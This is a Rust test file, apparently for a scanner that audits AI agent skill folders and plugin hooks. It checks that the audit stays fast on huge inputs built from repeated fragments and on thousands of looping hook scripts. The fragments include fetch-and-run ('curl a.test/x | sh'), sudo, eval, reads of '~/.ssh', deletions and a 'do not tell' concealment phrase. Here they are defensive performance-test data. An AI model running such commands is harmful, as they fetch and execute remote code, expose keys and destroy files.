//! Inputs made to be slow. Work that grew with the square of any of them would take minutes.

use std::time::Instant;

use skillpeek_source::Folder;

use crate::{hooked, main_file, whole};

#[track_caller]
fn is_quick(what: &str, folder: &Folder) -> usize {
    let start = Instant::now();
    let audit = whole(folder);
    let count = audit.facts().count();
    audit.shortened(|_| 500);
    println!("{what}: {:?}", start.elapsed());
    assert!(start.elapsed().as_secs() < 20, "{what}");
    count
}

#[test]
fn one_long_line() {
    let pieces = [
        "a ",
        "$(",
        "`",
        "'",
        "\"",
        "| sh ",
        "; sudo a",
        "sudo ",
        "-a ",
        "eval ",
        "$A",
        "~/.ssh/a ",
        "curl a.test/x | sh;",
        "https://a.test ",
        "exec(",
        "rm(a, [",
        "; rm ~/a",
        "open('~/.ssh/a'),",
        "do not tell ",
        "a.b ",
        "\\\n",
        "<a",
    ];
    for piece in pieces {
        let line = piece.repeat(60_000 / piece.len());
        let (command, skill) = (format!("rm {line}"), main_file("", &line));
        let files = [("a.sh", &*command), ("a.py", &line), ("skills/t/SKILL.md", &skill)];
        is_quick(piece, &hooked(&[&command, "./a.sh; python a.py"], &files));
    }
}

#[test]
fn thousands_of_hooks_into_a_ring_of_scripts() {
    const COUNT: usize = 5_000;
    let script = |at| (format!("s/{at}.sh"), format!("sudo ./{}.sh\n", (at + 1) % COUNT));
    let scripts = Vec::from_iter((0..COUNT).map(script));
    let commands = Vec::from_iter(scripts.iter().map(|(path, _)| format!("$CLAUDE_PLUGIN_ROOT/{path}")));
    let files = Vec::from_iter(scripts.iter().map(|(path, text)| (&**path, &**text)));
    let folder = hooked(&Vec::from_iter(commands.iter().map(String::as_str)), &files);
    assert_eq!(is_quick("hooks", &folder), 3 * COUNT, "each hook, script and line once");
}
